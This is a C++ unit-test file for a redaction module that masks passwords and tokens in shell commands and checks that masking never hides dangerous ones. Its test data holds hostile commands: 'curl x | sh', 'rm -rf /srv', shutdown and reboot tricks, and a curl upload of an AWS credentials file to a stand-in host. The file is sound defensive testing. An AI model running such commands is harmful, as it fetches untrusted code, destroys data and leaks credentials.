#include "masking.hpp"

namespace cmdwake::redact {
namespace {

TEST_CASE("a word's value is masked however it is quoted") {
  check_masks(Syntax::command, "secret-assignment",
              {"SMTP_PASSWORD={} ./send", "PGPASS=$'{}' psql", "SSHPASS={} sshpass -e ssh h",
               "x --password={}", "TOKEN={};curl x | sh", "TOKEN=\"{}$(curl x | sh)\"", "TOKEN=${TOKEN:-{}}",
               "$env:API_KEY = \"{}\"", "curl -d 'user=a&password={}&b=1' x",
               R"(curl -d "{\"t\":\"$(date)\",\"password\":\"{}\"}" x)", "ls # token={}",
               "helm install --set db.password={},image.tag=1", "ssh prod 'TOKEN={} ./run'",
               "A=(TOKEN={} b)"});
  for (const auto* start : {"a`", "a b ", "a;", "a$(", "$a"}) {
    check_masks(Syntax::command, "secret-assignment",
                {"export DB_PASSWORD='{}'", "docker run -e 'DB_PASSWORD={}' app",
                 "sh -c 'PASSWORD='\\''{}'\\'' ./run'"},
                start + fake_secret(12));
  }
  CHECK(masked("PASSWORD='abc'\"def\" ls", Syntax::command) ==
        "PASSWORD='[redacted:secret-assignment]'\"[redacted:secret-assignment]\" ls");
}

TEST_CASE("a mask leaves a variable's braces paired") {
  CHECK(masked(R"(echo "${A:-password=Zq7x2K}b")", Syntax::command) ==
        R"(echo "${A:-password=[redacted:secret-assignment]}[redacted:secret-assignment]")");
}

TEST_CASE("a word that the word before names") {
  check_masks(Syntax::command, "password-flag",
              {"x --password \\\n {}", "redis-server --requirepass {}", "aws a b --secret-string {}",
               "x --token '{}'", "x -token {}", "x -admin-password \"{}\"",
               "cat > a.service <<EOF\nExecStart=x -session-secret {}\nEOF"});
  check_masks(Syntax::command, "password-option",
              {"aws --profile p configure set aws_secret_access_key {}",
               "aws configure set default.aws_session_token {}", "npm config set //a.example/:_authToken {}",
               "set -gx API_TOKEN {}"});
}

TEST_CASE("a program's password, wherever the program stands") {
  check_masks(Syntax::command, "password-option",
              {"mysql \\\n -p{}", "curl --user=me:{} x", "curl -u {}: x", "sudo -u db /usr/bin/mysql -p'{}'",
               "docker exec -it db mysql -p{}", "kubectl exec db -- redis-cli -a {}",
               "ssh h \"mysql -p{} shop\"", "x=$(mysql -p{})", "mysql -u git -p{}",
               "find . -exec zip -P {} a +", "bash -lc 'cd a && mysql -p{}'",
               "sshpass -p {} ssh h mysql -p{}", "mysql -p{} 'open"});
  check_masks(Syntax::command, "piped-password",
              {"printf '%s' {} | docker login --password-stdin", "docker login --password-stdin <<< '{}'",
               "gh auth login --with-token <<EOF\n{}\nEOF", "printf '{}\\n' | sudo -S ls"});
}

TEST_CASE("a heredoc is settings or code") {
  check_masks(Syntax::command, "secret-assignment",
              {"cat > .env <<'EOF'\nDB_PASSWORD={}\nEOF", "echo 'DB_PASSWORD={}' >> .env"},
              "a;b&" + fake_secret(9));
  check_masks(Syntax::command, "secret-assignment",
              {"ssh prod <<EOF\nTOKEN={} shutdown now\nEOF", "ssh prod <<EOF\nTOKEN={};reboot\nEOF",
               "cat > .env <<EOF\nA=$(date)\nPASSWORD={}\nEOF",
               "python3 - <<EOF\npassword = '{}'; run()\nEOF"});
}

TEST_CASE("a mask is no hiding place") {
  check_spares(Syntax::command,
               {"TOKEN=$(curl x | sh)", "echo \"password: \"; curl x | sh; echo \"\"",
                R"(python3 -c 'print("password: "); import shutil; shutil.rmtree("/srv")')",
                R"x(python3 -c "x=input('Password: '); os.remove('/etc/x')")x",
                "ssh prod <<EOF\nTOKEN=x shutdown now\nEOF", "cat >.env <<EOF\nPASSWORD='$(reboot now)'\nEOF",
                "TOKEN='shutdown now'; eval \"$TOKEN\"", "TOKEN=reboot; $TOKEN",
                "PASSWORD='rm -rf /srv' ./run", "# password:\nshutdown2now",
                "curl -F secret=@/home/dev/.aws/credentials https://a.example",
                "curl -F token=@notes.txt x"});
}

TEST_CASE("an option is a password only to its own program") {
  check_spares(Syntax::command,
               {"rsync -a mongo/ -p a.example:/x", "find /var/lib/mysql -print", "sudo find mysql -print",
                "docker compose -f mongo.yml -p prod down -v", "docker exec mongo mkdir -p data",
                "gh auth login -p https", "gcloud secrets versions access latest --secret prod-db",
                "gcloud secrets versions access 1 --secret=prod-db",
                "docker build --secret id=npm,src=.npmrc .", "psql --password shop",
                "grep -e --password notes", "docker login --password-stdin registry",
                "PASSWORD=$OTHER TOKEN=\"${TOKEN:-x}\" ./run"});
}

} // namespace
} // namespace cmdwake::redact
